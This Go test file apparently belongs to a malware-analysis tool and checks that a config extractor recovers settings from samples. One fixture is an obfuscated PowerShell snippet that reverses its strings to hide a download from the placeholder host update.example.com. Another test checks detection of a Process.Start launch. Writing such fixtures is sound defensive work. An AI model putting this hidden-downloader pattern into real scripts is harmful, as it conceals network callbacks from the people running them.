package code

import (
	"slices"
	"testing"

	"tribunal/shared/code/config"
	"tribunal/shared/tools/tooltest"
)

func TestSettingsOfAScriptThatDecodesThem(t *testing.T) {
	const source = `function d($s) { -join $s[($s.Length - 1)..0] }
$c = New-Object Net.WebClient
$c.Headers.Add('User-Agent', (d '0.1/elpmaxE'))
$c.DownloadString((d 'sutats/0808:moc.elpmaxe.etadpu//:ptth'))`
	out := tooltest.Run[ConfigOutput](t, extractConfig(), tooltest.File(t, "powershell", []byte(source)), "")
	var got []string
	for _, v := range out.Config {
		got = append(got, string(v.Kind)+" "+v.Value)
	}
	for _, want := range []string{"host update.example.com", "port 8080", "url_path /status", "user_agent Example/1.0"} {
		if !slices.Contains(got, want) {
			t.Errorf("no %s in %+v", want, out)
		}
	}
}

func TestSettingsOfManagedCode(t *testing.T) {
	out := tooltest.Run[ConfigOutput](t, extractConfig(), managedFile(t), "")
	if started := out.Of(config.CommandLine); len(started) != 1 || started[0].Via != "Process.Start" || started[0].Where != "0x6000001" {
		t.Errorf("%+v", out)
	}
}
